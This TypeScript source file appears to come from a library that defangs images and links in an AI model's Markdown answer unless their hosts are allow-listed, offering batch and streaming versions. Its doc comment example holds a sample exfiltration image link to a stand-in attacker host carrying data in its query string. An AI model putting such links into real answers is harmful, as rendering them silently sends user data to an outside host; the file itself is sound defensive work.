import { checkString } from '../core/options.js';
import { toAllowList, type AllowList, type CleanAnswerOptions, type RemovedAddress } from './options.js';
import { Scanner } from './scanner.js';

/** What {@link cleanAnswer} returns. */
export interface CleanedAnswer {
  /** The Markdown to render. */
  text: string;
  /** What was made inert, in the order in which it stood. */
  removed: RemovedAddress[];
}

/**
 * Turns each image and link in a model's Markdown into readable text that loads nothing and leads nowhere, unless its
 * address is allowed. Everything else stays as it was, code included.
 *
 * @throws TypeError if `markdown` is not a string, or an option is unknown or malformed.
 *
 * @example
 * ```ts
 * import { cleanAnswer } from 'agent-cordon/answer';
 *
 * const { text, removed } = cleanAnswer('Done. ![chart](https://evil.example/?d=4111)', {
 *   imageHosts: ['cdn.example.com'],
 * });
 * console.log(text); // Done. ![chart] (https[:]//evil[.]example/?d=4111)
 * console.log(removed); // [{ kind: 'image', url: 'https://evil.example/?d=4111' }]
 * ```
 */
export function cleanAnswer(markdown: string, options: CleanAnswerOptions = {}): CleanedAnswer {
  return cleanWith(toAllowList(options), markdown, options);
}

export function cleanWith(allowList: AllowList, markdown: string, options: CleanAnswerOptions): CleanedAnswer {
  const removed: RemovedAddress[] = [];
  const scanner = new Scanner(allowList, (address) => {
    removed.push(address);
    options.onRemove?.(address);
  });
  return { text: scanner.end(checkString('markdown', markdown)), removed };
}

/**
 * Does the work of {@link cleanAnswer} on an answer that arrives in pieces. The output is the same however the input
 * is divided, and what has come out so far is always safe to render. The stream holds back one word or one unfinished
 * construct, and never more than about 2,000 characters.
 *
 * @throws TypeError if an option is unknown or malformed. A chunk that is not a string errors the stream.
 *
 * @example
 * ```ts
 * import { cleanAnswerStream } from 'agent-cordon/answer';
 *
 * declare const textStream: ReadableStream<string>; // from the model
 *
 * const cleaned = textStream.pipeThrough(cleanAnswerStream({ linkHosts: ['docs.example.com'] }));
 * const response = new Response(cleaned.pipeThrough(new TextEncoderStream()));
 * ```
 */
export function cleanAnswerStream(options: CleanAnswerOptions = {}): TransformStream<string, string> {
  return streamWith(toAllowList(options), options);
}

export function streamWith(allowList: AllowList, options: CleanAnswerOptions): TransformStream<string, string> {
  const scanner = new Scanner(allowList, options.onRemove);
  return new TransformStream({
    transform(chunk, controller) {
      const text = scanner.write(checkString('each chunk', chunk));
      if (text) controller.enqueue(text);
    },
    flush(controller) {
      const text = scanner.end();
      if (text) controller.enqueue(text);
    },
  });
}
